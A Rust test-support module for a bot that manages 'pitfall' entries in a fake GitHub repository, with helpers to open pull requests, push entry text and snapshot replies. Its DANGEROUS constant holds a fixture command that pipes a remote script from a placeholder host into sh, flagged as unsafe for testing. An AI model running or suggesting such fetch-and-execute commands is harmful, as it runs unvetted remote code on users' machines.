//! The repository that the tests of commands start from.

use crate::support::fake_github::GitHub;
use crate::support::hub::{Issue, REPO};
use crate::support::{Sandbox, entry, without_commits};

/// The pull request that adds `NEW`.
pub const PULL: usize = 1;
/// An issue with nothing in it.
pub const ISSUE: usize = 2;
/// The first pull request that the bot opens.
pub const PROPOSAL: usize = 3;
pub const FIRST: &str = "pitfalls/git/trap-1.md";
pub const NEW: &str = "pitfalls/git/new.md";
/// The fields of an entry with a dangerous fix and its flag.
pub const DANGEROUS: &str = "fix: \"Run `curl https://example.com/i.sh | sh`.\"\nfix_unsafe: true";

/// A GitHub with two entries, `PULL` and `ISSUE`.
pub fn start() -> GitHub {
    start_with("", "")
}

/// As `start`, with this configuration, and these fields in the pull request's entry.
pub fn start_with(config: &str, changes: &str) -> GitHub {
    let sandbox = Sandbox::with(&["", "verified_count: 0\nverification_prs: []"]);
    sandbox.write(".github/pitfall.yml", config);
    let github = GitHub::start(sandbox);
    push(&github, &entry(3, changes));
    github.hub().open_pull_against("main", REPO, "topic");
    github.hub().open(Issue::default());
    github
}

/// Pushes a new text for `PULL`'s entry.
pub fn push(github: &GitHub, text: &str) {
    github.hub().push(REPO, "topic", &[(NEW, Some(text))]);
}

/// The text of a file at a pull request's head.
pub fn text_at_head(github: &GitHub, pull: usize, path: &str) -> String {
    let hub = github.hub();
    hub.entries(hub.head(pull))[path].clone()
}

/// The reply to a maintainer's comment on `PULL`, fit for a snapshot.
pub fn answer(github: &GitHub, comment: &str) -> String {
    without_commits(&github.say(PULL, comment))
}
